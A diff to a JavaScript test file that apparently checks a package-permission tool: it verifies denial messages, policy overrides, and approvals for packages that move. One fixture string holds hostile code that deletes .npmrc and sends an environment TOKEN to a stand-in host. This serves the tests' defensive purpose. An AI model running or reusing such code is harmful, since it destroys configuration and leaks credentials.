@@ -137,9 +137,18 @@ it('an approval grants nothing, and the denial that is printed works', async (t)
 
   const leaf =
     "require('runner'); require('fs').rmSync('.npmrc'); require('https').get('https://a.test/' + process.env.TOKEN); fetch(1);";
-  const [denial] = /\{"scopes.*/.exec(await project.upgrade({ leaf }).expect(1, 'generate'));
+  const said = await project.upgrade({ leaf }).expect(1, 'generate');
+  assert.match(said, /all of a package's variables[^]*all of a package's access to files/);
+  const [denial] = /\{"scopes.*/.exec(said);
   await project.write({ 'policy.override.json': denial }).expect(0, 'generate');
   assert.equal(await project.start(), MISSING);
+});
+
+it('loose files in a package keep their approval when the package moves', async (t) => {
+  const holder = { 'test/node_modules/loose.js': SPAWNS };
+  const project = await Approved.create(t, { packages: { holder } });
+  assert.match(project.lineOf('holder/test/node_modules'), /child_process/);
+  await project.upgrade({ 'leaf/node_modules/holder': holder }).expect(0, 'generate');
 });
 
 it('no flag and no other command gets round it', async (t) => {
